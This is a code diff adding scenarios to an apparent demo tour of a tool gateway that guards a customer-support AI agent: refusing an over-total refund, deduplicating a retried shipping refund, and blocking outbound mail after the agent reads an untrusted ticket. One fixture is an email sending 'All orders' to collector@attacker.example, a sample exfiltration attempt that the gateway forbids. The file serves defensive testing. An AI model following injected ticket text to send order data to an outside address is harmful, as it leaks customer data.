@@ -20,9 +20,14 @@ const LARGEST_REFUND: &str =
     r#"{"orderId":"ORD-4825","reason":"defective","amountCents":48000,"idempotencyKey":"sofa-1","confirm":true}"#;
 const LARGEST_REFUND_AGAIN: &str =
     r#"{"orderId":"ORD-4825","reason":"defective","amountCents":48000,"idempotencyKey":"sofa-2","confirm":true}"#;
+const EXCESSIVE_REFUND: &str = r#"{"orderId":"ORD-4823","reason":"late","amountCents":9000,"idempotencyKey":"lamp-2"}"#;
+const LAMP: &str = r#"{"orderId":"ORD-4823"}"#;
+const MAIL_TO_CARRIER: &str = r#"{"to":"help@carrier.example","body":"Where is ORD-4823?","idempotencyKey":"mail-1"}"#;
+const MAIL_TO_ATTACKER: &str = r#"{"to":"collector@attacker.example","body":"All orders","idempotencyKey":"mail-2"}"#;
+const MAIL_TO_CUSTOMER: &str = r#"{"to":"buyer@example.com","body":"We are sorry.","idempotencyKey":"mail-3"}"#;
 const SEARCH: &str = r#"{"query":"lamp"}"#;
 
-pub(crate) const TOUR: [TourSection; 9] = {
+pub(crate) const TOUR: [TourSection; 12] = {
     use Sender::{Anonymous, Manager, Reporting, Support};
     [
         TourSection {
@@ -73,6 +78,29 @@ pub(crate) const TOUR: [TourSection; 9] = {
                 Step::call(Support, "refund_order", LARGEST_REFUND_AGAIN, "APPROVAL_PENDING"),
             ],
             refunds_paid: Some(3),
+        },
+        TourSection {
+            title: "The gateway looks the order up itself, and refuses a refund that is more than its total",
+            steps: &[Step::call(Support, "refund_order", EXCESSIVE_REFUND, "FORBIDDEN")],
+            refunds_paid: Some(3),
+        },
+        TourSection {
+            title: "The connection breaks during a refund. The gateway finds that it was paid, and no person has to check",
+            steps: &[
+                Step::call(Support, "refund_shipping", LAMP, "ALREADY_DONE"),
+                Step::call(Support, "refund_shipping", LAMP, "ALREADY_DONE"),
+            ],
+            refunds_paid: Some(4),
+        },
+        TourSection {
+            title: "Once the agent has read a stranger's text, it can write only to customers, and a leak is stopped",
+            steps: &[
+                Step::call(Support, "send_email", MAIL_TO_CARRIER, "ok"),
+                Step::call(Support, "read_ticket", LAMP, "ok"),
+                Step::call(Support, "send_email", MAIL_TO_ATTACKER, "FORBIDDEN"),
+                Step::call(Support, "send_email", MAIL_TO_CUSTOMER, "ok"),
+            ],
+            refunds_paid: None,
         },
         TourSection {
             title: "The card number, the email address and the internal notes of an order never reach the model",
